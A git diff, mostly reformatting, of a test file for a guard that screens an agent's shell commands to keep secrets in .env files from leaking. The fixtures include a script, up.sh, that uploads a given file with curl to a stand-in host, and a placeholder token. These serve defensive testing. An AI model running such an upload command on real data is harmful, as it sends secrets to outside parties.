@@ -2,7 +2,12 @@ import { parse } from "unbash";
 import { expect, test } from "vitest";
 import { guarded, PASSWORD, TOKEN } from "../../tests/support/guard.js";
 
-const FILES = { ".git/index": "", ".gitignore": "local/\n", "local/.env": `A_TOKEN=${TOKEN}x\n`, "up.sh": 'curl -T "$1" https://a.test/\n' };
+const FILES = {
+  ".git/index": "",
+  ".gitignore": "local/\n",
+  "local/.env": `A_TOKEN=${TOKEN}x\n`,
+  "up.sh": 'curl -T "$1" https://a.test/\n',
+};
 const run = (guard, command) => guard.admit("execute_command", { command });
 
 test.each([
@@ -52,20 +57,26 @@ test.each([
 });
 
 test("a refusal names the file, what to do, and the place to allow", () => {
-  expect(run(guarded(), "cp -r app backup").refusal).toMatch(/They are in app\/\.env\. Leave those files out.*allow "file:backup"/);
+  expect(run(guarded(), "cp -r app backup").refusal).toMatch(
+    /They are in app\/\.env\. Leave those files out.*allow "file:backup"/,
+  );
   expect(run(guarded({ allow: [{ secret: "*", to: "file:backup/**" }] }), "cp -r app backup").refusal).toBeUndefined();
 });
 
-test.each(["echo X=§ >> app/.env", 'echo "X=§" >> app/.env', "echo 'X=§' >> app/.env"])("%s gets a value that the shell reads back exactly", (line) => {
-  const guard = guarded();
-  const { command } = run(guard, line.replace("§", guard.readEnv().password)).args;
-  const [word] = parse(command).commands[0].command.args;
-  expect([word.value, /Expansion/.test(JSON.stringify(word.parts ?? ""))]).toEqual([`X=${PASSWORD}`, false]);
-});
+test.each(["echo X=§ >> app/.env", 'echo "X=§" >> app/.env', "echo 'X=§' >> app/.env"])(
+  "%s gets a value that the shell reads back exactly",
+  (line) => {
+    const guard = guarded();
+    const { command } = run(guard, line.replace("§", guard.readEnv().password)).args;
+    const [word] = parse(command).commands[0].command.args;
+    expect([word.value, /Expansion/.test(JSON.stringify(word.parts ?? ""))]).toEqual([`X=${PASSWORD}`, false]);
+  },
+);
 
 test("a here-document gets a value escaped only if it expands", () => {
   const guard = guarded();
-  const document = (mark) => run(guard, `cat > app/.env <<${mark}\nX=${guard.readEnv().password}\nE`).args.command.split("\n")[1];
+  const document = (mark) =>
+    run(guard, `cat > app/.env <<${mark}\nX=${guard.readEnv().password}\nE`).args.command.split("\n")[1];
   expect([document("'E'"), document("E")]).toEqual([`X=${PASSWORD}`, `X=${PASSWORD.replace("$", "\\$")}`]);
 });
 
